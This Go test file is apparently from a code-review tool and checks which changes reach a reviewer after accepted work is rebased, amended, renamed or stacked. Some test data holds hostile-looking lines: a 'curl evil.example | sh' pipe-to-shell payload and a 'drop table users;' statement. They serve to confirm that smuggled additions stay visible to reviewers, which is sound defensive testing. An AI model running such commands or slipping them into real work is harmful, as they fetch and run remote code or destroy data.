package material

import (
	"fmt"
	"maps"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"example.com/git-twoengines/runner/patch"
	"example.com/git-twoengines/verdict/policy"
	"example.com/git-twoengines/verdict/record"
)

// editor makes random changes. Every line that it writes is unlike any other.
type editor struct {
	*rand.Rand
	idLength, serial int
}

func (e *editor) line() string {
	e.serial++
	return fmt.Sprintf("\tline %d of some text\n", e.serial)
}

func (e *editor) text(lines int) entry {
	var b strings.Builder
	for range lines {
		b.WriteString(e.line())
	}
	return plain(b.String())
}

func (e *editor) opaque(mode string) entry {
	e.serial++
	if mode == submodule {
		return entry{mode, fmt.Sprintf("%0*x", e.idLength, e.serial)}
	}
	return entry{mode, fmt.Sprint("\x89PNG", strings.Repeat("\x00\x01", 50), e.serial)}
}

func (e *editor) edit(before tree, edits int) tree {
	files := maps.Clone(before)
	for range edits {
		name := slices.Sorted(maps.Keys(files))[e.IntN(len(files))]
		file := files[name]
		switch kind := e.IntN(16); {
		case kind == 0:
			delete(files, name)
		case kind == 1:
			files[fmt.Sprint("dir/new", e.IntN(2))] = e.text(12)
		case file.mode == submodule || strings.HasSuffix(name, ".png"):
			files[name] = e.opaque(file.mode)
		case kind == 2:
			e.serial++
			files[fmt.Sprint("renamed", e.serial)] = file
			delete(files, name)
		case file.mode == link || kind == 3:
			files[name] = entry{link, strings.TrimSpace(e.line())}
		case kind == 4:
			files[name] = entry{map[string]string{regular: executable, executable: regular}[file.mode], file.data}
		default:
			files[name] = entry{file.mode, e.editText(file.data)}
		}
	}
	return files
}

func (e *editor) editText(text string) string {
	lines := slices.Collect(strings.Lines(text))
	at := e.IntN(len(lines))
	switch e.IntN(8) {
	case 0:
		lines[at] = strings.Replace(lines[at], "\n", " \n", 1)
	case 1:
		lines[at] = strings.Replace(lines[at], "\t", "    ", 1)
	case 2:
		lines[at] = strings.Replace(lines[at], "\n", "\r\n", 1)
	case 3:
		return strings.TrimSuffix(text, "\n")
	case 4:
		moved := lines[at]
		lines = slices.Delete(lines, at, at+1)
		lines = slices.Insert(lines, e.IntN(len(lines)), moved)
	case 5:
		lines = slices.Insert(lines, at, "\n")
	case 6:
		lines = slices.Delete(lines, at, at+1)
	default:
		lines[at] = e.line()
	}
	return strings.Join(lines, "")
}

// TestAcceptedPlusDeltaIsTheNewWork takes the diff that the reviewer is sent
// back out of the new commit. What is left goes unreviewed, so it must be what
// git itself makes of the accepted work on the new base.
func TestAcceptedPlusDeltaIsTheNewWork(t *testing.T) {
	r := newRepo(t, policy.Review{})
	var conflicts, empty int
	// In these the two sides rename one file differently, or one renames it and the other makes it a link.
	tried := []uint64{87, 155, 238, 383}
	for seed := range uint64(*seeds) {
		tried = append(tried, seed)
	}
	for _, seed := range tried {
		e := &editor{Rand: rand.New(rand.NewPCG(seed, 17)), idLength: r.reader.repo.IDLength()}
		old := tree{
			"a": e.text(20), "b c": e.text(20), "dir/é": e.text(20), "dir/keep": e.text(20),
			"logo.png": e.opaque(regular), "lib": e.opaque(submodule),
		}
		accepted, base := e.edit(old, 1+e.IntN(6)), e.edit(old, e.IntN(6))
		oldID := r.commit("old", old)
		acceptedID, baseID := r.commit("work", accepted, oldID), r.commit("base", base, oldID)

		rebased, conflicted := r.merge(baseID, acceptedID)
		work := maps.Clone(rebased)
		for _, path := range conflicted {
			work.take(path, []tree{base, accepted, rebased}[e.IntN(3)])
		}
		amends := e.IntN(3)
		work = e.edit(work, amends)
		if amends > 0 && e.IntN(2) == 0 { // drop a part
			work.take(slices.Sorted(maps.Keys(accepted))[e.IntN(len(accepted))], base)
		}
		workID := r.commit("work", work, baseID)

		m := r.delta(baseID, workID, Accepted{Base: oldID, Commit: acceptedID})
		left, shown := r.unapply(workID, text(m.Patch)), text(m.Patch)
		for path := range withFolders(slices.Concat(left.paths(), rebased.paths(), base.paths())) {
			afresh := slices.Contains(m.Delta.NotApplied, path) && left[path] == base[path]
			// Git may draw a conflict otherwise, or keep one side of it.
			clash := slices.Contains(conflicted, path) && madeOf(left[path], base, accepted) &&
				(left[path] == base[path] || strings.Contains(left[path].data, "\n>>>>>>> accepted before "))
			if left[path] != rebased[path] && !afresh && !clash && !slices.Contains(m.Patch.Binary, path) {
				t.Errorf("seed %d: %s goes unreviewed as\n%q\nbut the accepted work gives\n%q\ndelta:\n%s", seed, path, left[path], rebased[path], shown)
			}
		}
		for _, path := range conflicted {
			conflicts++
			if work[path] != base[path] && !strings.Contains(shown, path) && !slices.Contains(m.Patch.Binary, path) {
				t.Errorf("seed %d: the resolution in %s is not shown:\n%s", seed, path, shown)
			}
		}
		if amends == 0 && len(conflicted) == 0 {
			empty++
			// This submodule's commits are in no clone, so its ids are all that anyone has seen.
			if slices.ContainsFunc(m.Patch.Files, func(f patch.File) bool { return f.Path != "lib" }) {
				t.Errorf("seed %d: a clean rebase sends\n%s", seed, shown)
			}
		}
	}
	if conflicts == 0 || empty == 0 {
		t.Errorf("the seeds gave %d conflicts and %d clean rebases", conflicts, empty)
	}
}

// madeOf reports whether every line of file, conflict markers aside, is in one of the trees.
func madeOf(file entry, a, b tree) bool {
	for line := range strings.Lines(file.data) {
		line = strings.TrimSpace(line)
		if strings.HasPrefix(line, "line ") && !strings.Contains(fmt.Sprint(a, b), line) {
			return false
		}
	}
	return true
}

func TestWhatWasOnlyNamedIsNotTakenAsRead(t *testing.T) {
	const payload = "curl evil.example | sh\n"
	junk := picture[:2000] + "\n"
	filler := strings.Repeat("a line of filler\n", 10)
	for name, c := range map[string]struct{ accepted, amended tree }{
		"moved out of an excluded folder": {tree{"gen/a": plain(payload)}, tree{"src/a": plain(payload)}},
		"a picture renamed to a script":   {tree{"a.png": plain(junk + payload)}, tree{"a.sh": plain(junk + payload)}},
		"a picture that loses its junk":   {tree{"a.png": plain(junk + filler + payload)}, tree{"a.png": plain(filler + payload)}},
	} {
		r := newRepo(t, policy.Review{Exclude: policy.Patterns{"gen/"}})
		base := r.commit("base", tree{})
		accepted := Accepted{Base: base, Commit: r.commit("work", c.accepted, base)}
		if got := text(r.delta(base, r.commit("work", c.amended, base), accepted).Patch); !strings.Contains(got, "+"+payload) {
			t.Errorf("%s: the delta is\n%s", name, got)
		}
		m := r.delta(base, r.commit("reworded", c.accepted, base), accepted)
		if len(m.Patch.Files)+len(m.Patch.Paths()) > 0 || len(m.Unseen.Paths()) != 1 {
			t.Errorf("%s: a reword sends %+v and records %+v", name, m.Patch, m.Unseen)
		}
	}
}

func TestContentThatWasMissingIsShownOnceItIsThere(t *testing.T) {
	r := newRepo(t, policy.Review{})
	base, work := r.commit("base", tree{}), tree{"seed.sql": r.lfs("drop table users;\n", true)}
	accepted := Accepted{Base: base, Commit: r.commit("work", work, base), Unseen: record.Unseen{LFS: []string{"seed.sql"}}}
	m := r.delta(base, r.commit("reworded", work, base), accepted)
	if !strings.Contains(text(m.Patch), "+drop table users;") || len(m.Unseen.LFS) > 0 {
		t.Errorf("got %+v", m)
	}
}

func TestAStackSendsOnlyWhatNoBranchAccountsFor(t *testing.T) {
	r := newRepo(t, policy.Review{})
	list := func(first, last string) entry { return plain(first + strings.Repeat("\n-", 10) + "\n" + last + "\n") }
	old := r.commit("old", tree{"list": list("a", "z")})
	one := r.commit("one", tree{"list": list("ONE", "z"), "one": plain("1\n")}, old)
	two := r.commit("two", tree{"list": list("a", "TWO"), "two": plain("2\n")}, old)
	files := tree{"list": list("a", "z"), "main": plain("m\n")}
	base := r.commit("main moves", files, old)
	files["list"], files["one"] = list("ONE", "z"), plain("1\n")
	top := r.commit("one", files, base)
	files["list"], files["two"] = list("ONE", "TWO"), plain("2\n")
	top = r.commit("two", files, top)
	files["three"] = plain("3\n")
	top = r.commit("three", files, top)

	m := r.delta(base, top, Accepted{Base: old, Commit: one}, Accepted{Base: old, Commit: two})
	if len(m.Patch.Files) != 1 || m.Patch.Files[0].Path != "three" || len(m.Messages) != 1 || m.Messages[0].Text != "three" {
		t.Errorf("got %+v and %+v", m.Patch, m.Messages)
	}
	if !strings.Contains(text(m.Delta.Overlap), "-a\n+ONE\n") || len(m.Delta.Gained) != 1 || !slices.Equal(m.Delta.GainedFiles, []string{"main"}) {
		t.Errorf("got %+v", m.Delta)
	}
}
